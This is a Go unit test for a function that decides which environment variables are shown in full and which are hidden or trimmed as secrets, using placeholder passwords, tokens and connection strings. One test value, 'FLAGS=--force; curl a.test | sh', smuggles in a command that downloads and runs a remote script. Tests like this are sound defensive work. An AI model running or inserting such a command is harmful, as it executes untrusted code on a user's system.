package review_test

import (
	"strings"
	"testing"

	"github.com/runclerk/runclerk/events/wire"
	"github.com/runclerk/runclerk/orchestrator/review"
)

func TestOnlyAPlainSettingIsShown(t *testing.T) {
	const whole = "all of it"
	for variable, want := range map[string]string{
		"TARGET=production":               whole,
		"AWS_REGION=eu-west-1":            whole,
		"VERSION=v1.20.3":                 whole,
		"FLAGS=--force; curl a.test | sh": whole,
		"OUT_PATH=build/Release":          whole,
		"API_TOKEN=":                      whole,

		"PGPASSWORD=letmein":                 "",
		"MYSQL_PWD=letmein":                  "",
		"GH_PAT=letmein":                     "",
		"DB=hunter2":                         "",
		"LOGIN=admin:letmein":                "",
		"DSN=host=db password=letmein":       "",
		"HEROKU=550e8400-e29b-41d4":          "",
		"STRIPE=sk_live_AbCdEfGhIjKl":        "",
		"CODE=492817":                        "",
		"DB=postgres://app:12/ab@db/shop":    "",
		"DB=sqlserver://db;password=letmein": "",

		"DATABASE_URL=postgres://app:letmein@db:5432/shop": "postgres://db:5432",
		"HOOK=https://hooks.example.com/services/abc?k=d":  "https://hooks.example.com",
	} {
		name, value, _ := strings.Cut(variable, "=")
		wanted := wire.Variable{Name: name, Value: want, Hidden: true}
		if want == whole {
			wanted = wire.Variable{Name: name, Value: value}
		}
		if got := review.Variables(wire.Env{name: value}); len(got) != 1 || got[0] != wanted {
			t.Errorf("%s: got %+v", variable, got)
		}
	}
}
